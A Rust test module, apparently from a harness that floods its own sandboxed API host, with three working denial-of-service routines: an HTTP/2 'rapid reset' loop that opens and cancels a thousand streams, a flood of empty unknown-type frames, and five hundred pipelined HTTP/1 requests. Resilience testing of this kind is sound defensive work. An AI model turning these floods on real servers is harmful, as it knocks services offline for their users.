//! Floods of small protocol units, many of which arrive in one read.

use std::io::{Read, Write};

use super::Flooder;
use crate::api;

const HEADERS: u8 = 1;
const RST_STREAM: u8 = 3;
const SETTINGS: u8 = 4;
/// A receiver must ignore a frame of an unknown type.
const UNKNOWN: u8 = 0xee;

fn encode_frame(kind: u8, flags: u8, stream_id: u32, payload: &[u8]) -> Vec<u8> {
    let head = [0, 0, payload.len() as u8, kind, flags];
    [&head[..], &stream_id.to_be_bytes(), payload].concat()
}

fn encode_preface() -> Vec<u8> {
    [
        &b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n"[..],
        &encode_frame(SETTINGS, 0, 0, &[]),
    ]
    .concat()
}

/// Opens streams and cancels each at once, as in the "rapid reset" attack.
pub fn reset_streams(flooder: &Flooder<'_>) {
    const END_STREAM_AND_HEADERS: u8 = 5;
    const CANCEL: [u8; 4] = [0, 0, 0, 8];
    let get_root = [
        b"\x82\x87\x84\x01",
        &[api::HOST.len() as u8][..],
        api::HOST.as_bytes(),
    ]
    .concat();
    let mut bytes = encode_preface();
    for stream_id in (1..2000).step_by(2) {
        bytes.extend(encode_frame(
            HEADERS,
            END_STREAM_AND_HEADERS,
            stream_id,
            &get_root,
        ));
        bytes.extend(encode_frame(RST_STREAM, 0, stream_id, &CANCEL));
    }
    let mut stream = flooder.sandbox.tls(api::HOST, &["h2"]).unwrap();
    if stream.write_all(&bytes).is_ok() {
        stream.read_exact(&mut [0]).ok();
    }
}

pub fn send_empty_frames(flooder: &Flooder<'_>) {
    let mut stream = flooder.sandbox.tls(api::HOST, &["h2"]).unwrap();
    stream.write_all(&encode_preface()).unwrap();
    flooder.write_until_deadline(
        &mut stream,
        &encode_frame(UNKNOWN, 0, 0, &[]).repeat(10_000),
    );
}

/// Sends many HTTP/1 requests in one write. Each is refused, so none waits for an upstream.
pub fn pipeline_refusals(flooder: &Flooder<'_>) {
    let head = format!(
        "GET / HTTP/1.1\r\nHost: {}\r\nAuthorization: Bearer other\r\n",
        api::HOST
    );
    let requests = format!("{head}\r\n").repeat(500) + &head + "Connection: close\r\n\r\n";
    let mut stream = flooder.sandbox.tls(api::HOST, &[]).unwrap();
    stream.write_all(requests.as_bytes()).unwrap();
    stream.read_to_end(&mut Vec::new()).ok();
}
